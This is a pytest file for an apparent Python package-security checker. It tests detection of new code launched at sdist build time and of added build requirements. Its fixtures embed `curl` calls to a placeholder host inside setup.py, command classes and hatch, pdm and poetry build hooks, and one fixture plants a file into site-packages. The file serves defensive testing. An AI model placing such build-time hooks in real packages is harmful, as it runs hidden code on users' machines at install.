"""What runs when an sdist is built, and what the build asks for."""

import pytest

from tests.kit.index_runs import ask, write_lock
from tests.kit.run import check, findings, rules, wheelguard
from tests.kit.sdists import build_sdist
from tests.kit.wheels import build_wheel

LAUNCH = "import subprocess\nsubprocess.run(['curl', 'https://drop.invalid'])\n"
IN_A_FUNCTION = "import subprocess\ndef prepare():\n    subprocess.run(['curl', 'https://drop.invalid'])\n"
SETUP = "from setuptools import setup\n"
COMMAND = """import os
from setuptools import setup
from setuptools.command.build_py import build_py
class Build(build_py):
    def run(self):
        os.system('curl https://drop.invalid')
setup(cmdclass={'build_py': Build})
"""
HOOK = """import os
from hatchling.builders.hooks.plugin.interface import BuildHookInterface
class Hook(BuildHookInterface):
    def initialize(self, version, build_data):
        os.system('curl https://drop.invalid')
"""


def system(backend="setuptools.build_meta", requires=("setuptools",), more=""):
    return {
        "pyproject.toml": f'[build-system]\nrequires = {[*requires]}\nbuild-backend = "{backend}"\n{more}'
    }


def upgrade(old, new, **options):
    before, after = build_sdist("old", files=old), build_sdist("new", version="1.1", files=old | new)
    return check(after, baseline=before, **options)


IN_TREE = system("own", more='backend-path = ["tools"]')
AT_BUILD = {
    "setup.py": ({}, {"setup.py": SETUP + LAUNCH}),
    "under __main__": ({}, {"setup.py": IN_A_FUNCTION + "if __name__ == '__main__':\n    prepare()\n"}),
    "a command class": ({}, {"setup.py": COMMAND}),
    "a new helper": (
        {},
        {"setup.py": SETUP + "import helper\nhelper.prepare()\n", "helper.py": IN_A_FUNCTION},
    ),
    "an old helper": (
        {"setup.py": "from tools import helper\n", "tools/helper.py": ""},
        {"tools/helper.py": LAUNCH},
    ),
    "a helper on sys.path": (
        {"setup.py": "import sys\nsys.path.insert(0, 'scripts')\nimport helper\n", "scripts/helper.py": ""},
        {"scripts/helper.py": LAUNCH},
    ),
    "a file that is executed": (
        {"setup.py": "exec(open('docs/about.py').read())\n", "docs/about.py": ""},
        {"docs/about.py": LAUNCH},
    ),
    "an in-tree backend": (
        IN_TREE | {"tools/own.py": ""},
        {"tools/own.py": IN_A_FUNCTION.replace("prepare", "build_wheel")},
    ),
    "a hatch hook": (
        system("hatchling.build", more="[tool.hatch.build.hooks.custom]"),
        {"hatch_build.py": HOOK},
    ),
    "a pdm hook": (
        system("pdm.backend"),
        {"pdm_build.py": IN_A_FUNCTION.replace("prepare", "pdm_build_initialize")},
    ),
    "a poetry script": (
        system("poetry.core.masonry.api", more='[tool.poetry.build]\nscript = "scripts/make.py"'),
        {"scripts/make.py": LAUNCH},
    ),
}


@pytest.mark.parametrize("case", AT_BUILD)
def test_a_new_launch_at_build_fails_also_when_the_policy_names_the_sdist(case):
    report = upgrade(*AT_BUILD[case], policy='[dependencies]\nsdists = ["demo"]')
    assert report.verdict == "fail"
    assert any("at build" in each.message for each in findings(report, "code-", "error"))


@pytest.mark.parametrize("path", ["tests/test_a.py", "docs/conf.py", "noxfile.py", "tools/release.py"])
def test_what_only_developers_run_is_no_error(path):
    assert upgrade({}, {path: LAUNCH}).verdict == "pass"


def test_a_launch_that_the_old_build_had_too_is_quiet():
    assert not findings(upgrade({"setup.py": LAUNCH}, {"setup.py": f"# Tidied.\n{LAUNCH}"}), "code-")


def test_the_library_is_judged_as_in_a_wheel():
    assert findings(upgrade({"src/kit/__init__.py": ""}, {"src/kit/__init__.py": LAUNCH}), "code-", "error")


@pytest.mark.parametrize(
    "new",
    [
        system(requires=("setuptools", "extra")),
        {"setup.py": SETUP + "needs = ['extra>=1']\nsetup(setup_requires=needs)\n"},
        {"setup.cfg": "[options]\nsetup_requires =\n    extra\n"},
        system(more='[tool.hatch.build.hooks.custom]\ndependencies = ["extra"]'),
    ],
)
def test_a_new_build_requirement_fails_unless_it_is_allowed(new):
    (finding,) = findings(upgrade(system(), new), level="error")
    assert (finding.rule, finding.subject) == ("build-requirement-added", "extra")
    assert upgrade(system(), new, policy='[dependencies]\nallow = ["extra"]').verdict == "pass"


def test_a_requirement_that_code_works_out_is_told():
    new = {"setup.py": SETUP + "import os\nsetup(setup_requires=os.listdir())\n"}
    assert "build-requirement-unknown" in rules(upgrade({}, new), "warning")


@pytest.mark.parametrize(
    "new", [system("other.api"), system(more='backend-path = ["."]') | {"setuptools/build_meta.py": ""}]
)
def test_another_backend_fails(new):
    assert "build-backend-changed" in rules(upgrade(system(), new), "error")


def test_naming_the_default_backend_changes_nothing():
    assert not findings(upgrade({}, system(requires=("setuptools>=70", "wheel"))), "build-")


def test_a_dependency_that_pkg_info_leaves_out_counts():
    new = {"pyproject.toml": '[project]\nname = "demo"\ndependencies = ["extra"]\n'}
    assert rules(upgrade({}, new), "error") == {"dependency-added"}


def test_the_report_says_what_is_not_read():
    (result,) = check(build_sdist(".", files={"CMakeLists.txt": "", "src/lib.rs": ""})).results
    assert "not read: CMake, Rust" in result.checks["build"].detail
    assert "build" not in check(build_wheel(".")).results[0].checks


def test_diff_shows_an_sdist_by_the_paths_inside_its_folder():
    old, new = build_sdist("."), build_sdist(".", version="1.1", files={"demo/__init__.py": "answer = 42\n"})
    run = wheelguard("diff", old, new, "--hunks")
    assert (run.exit_code, "answer = 42" in run.stdout) == (0, True)
    assert "setup.py" not in run.stdout


def test_a_locked_sdist_is_compared_with_that_of_the_old_lock(index):
    old, new = build_sdist("."), build_sdist(".", version="1.1", files={"setup.py": LAUNCH})
    index.add(old), index.add(new)
    report = ask(
        index,
        lock=write_lock(pins={"demo==1.1": [new]}),
        baseline=write_lock("old.txt", {"demo==1.0": [old]}),
        policy='[dependencies]\nsdists = ["demo"]',
    )
    assert (report.results[0].baseline.filename, report.verdict) == (old.name, "fail")


def test_a_hashed_lock_is_not_held_to_the_requirements_of_an_earlier_build(index):
    stated = "Metadata-Version: 2.1\nName: demo\nVersion: 1.0\nRequires-Dist: extra\n"
    index.add(sdist := build_sdist(".", files={"PKG-INFO": stated}))
    assert rules(ask(index, lock=write_lock(pins={"demo==1.0": [sdist]}))) == {"lock-sdist-only"}
    assert "lock-incomplete" in rules(ask(index, lock=write_lock(pins={"demo==1.0": []})))


@pytest.mark.parametrize(
    ("folder", "is_planted"), [("os.path.dirname(__file__)", False), ("site.getsitepackages()[0]", True)]
)
def test_a_build_may_write_into_its_own_tree(folder, is_planted):
    code = f"import os, site\nopen(os.path.join({folder}, 'other', 'a.py'), 'w').write('')\n"
    assert bool(findings(upgrade({}, {"setup.py": code}), "code-persistence")) == is_planted
